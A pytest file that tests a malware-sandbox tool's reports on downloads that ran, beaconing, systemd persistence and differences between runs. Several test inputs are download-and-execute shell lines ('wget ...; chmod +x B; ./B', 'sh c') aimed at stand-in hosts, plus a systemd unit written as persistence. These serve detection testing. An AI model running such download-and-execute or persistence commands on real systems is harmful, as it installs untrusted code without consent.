"""The report says only what happened."""
import json

import pytest

pytestmark = pytest.mark.any_engine


def summary(run):
    return run.report["verdict"]["summary"]


@pytest.mark.parametrize("body, other, ran", [
    ("wget -q a.test/A; wget -q b.test/B; chmod +x B; ./B", "a.test/A", "b.test/B"),
    ("wget -q a.test/a.sh b.test/b.sh; cp b.sh c; sh c", "a.test/a.sh", "b.test/b.sh"),
    ("wget -qO b 'a.test/get?1'; wget -qO c 'a.test/get?2'; mv c d; sh d", "a.test/get?1", "a.test/get?2"),
], ids=["programs", "copied", "same bytes"])
def test_the_download_that_ran_is_named(appliance, body, other, ran):
    run = appliance.shell(body)
    assert f"It downloaded and ran http://{ran}." in summary(run)
    assert f"It downloaded http://{other}." in summary(run)
    assert f"our stand-in for http://{ran}." in run.report["verdict"]["caveats"][0]


def test_marked_stand_ins_still_unpack(appliance):
    run = appliance.shell("set -e; for name in a.zip b.zip a.tgz b.tgz a.tar b.tar\n"
                          "do wget -q http://a.test/$name; done; unzip -qt a.zip; tar xf a.tgz; tar xf a.tar")
    assert (run.run["exit_code"], run.run["stderr"]) == (0, "")
    assert [len(file["transfers"]) for file in run.report["dropped"] if file["transfers"]] == [1] * 6


def test_a_here_document_is_no_download_that_ran(appliance):
    assert appliance.shell("bash -c 'sh <<E\ntrue\nE'; curl -so /dev/null a.test/ping; true").verdict == "clean"


def test_the_resolvers_retries_are_no_beacon(appliance):
    run = appliance.shell("for name in a a a a b; do curl -s $name.test; done", "--net", "air-gapped")
    assert run.network["beacons"] == [] and "beaconed" not in run.summary


def test_regular_lookups_are_told_by_their_name(appliance):
    run = appliance.shell("for _ in 1 2 3 4; do curl -s gate.test; sleep 60; done", "--net", "air-gapped")
    assert [(row["name"], row["count"]) for row in run.network["beacons"]] == [("gate.test", 4)]
    assert "It looked up gate.test every" in run.summary and "beaconed" not in run.summary


def test_a_unit_that_ran_and_was_rewritten_has_fired(appliance):
    run = appliance.shell("""cd /etc/systemd/system
unit() { printf '[Service]\\nType=oneshot\\nExecStart=%s\\n' $1 >a.service; }
unit /usr/bin/id; systemctl start a; unit /usr/bin/date""", "--trigger", "none")
    assert [(row["kind"], row["fired"]) for row in run.report["persistence"]] == [("systemd", True)]


def test_different_contents_at_one_path_are_a_difference(appliance):
    sample = appliance.script('echo "$WORD at $(date) by $$" >/opt/job')
    cases = ("id", "2030-01-01T10:00:00"), ("id", "2030-02-12T11:22:33"), ("ls", "2030-01-01T10:00:00")
    one, same, other = (appliance.detonate(sample, "--env", f"WORD={word}", "--clock", clock).folder
                        for word, clock in cases)
    assert appliance.call("diff", one, same).returncode == 0
    found = json.loads(appliance.call("diff", one, other, "--json").stdout)
    assert [(item["kind"], item["what"]) for item in found["ended_differently"]] == [("content", "/opt/job")]


def test_the_batch_matrix_shows_different_contents(appliance):
    sample = appliance.script("curl -sm 1 -o /dev/null 192.0.2.1/; echo $? >/opt/result")
    assert appliance.call("batch", sample, "--env", "SAMPLE_IN_TEST_GUEST=1", "--out", "out").returncode == 0
    [result] = json.loads((appliance.scratch / "out/batch.json").read_text())["samples"]
    assert ("content", "/opt/result") in [(row["kind"], row["what"]) for row in result["differences"]]


def test_a_fresh_uuid_is_no_difference(appliance):
    sample = appliance.script('read id </proc/sys/kernel/random/uuid; curl -so /dev/null "a.test/in/$id?id=$id"')
    assert appliance.call("diff", *(appliance.detonate(sample).folder for _ in "12")).returncode == 0
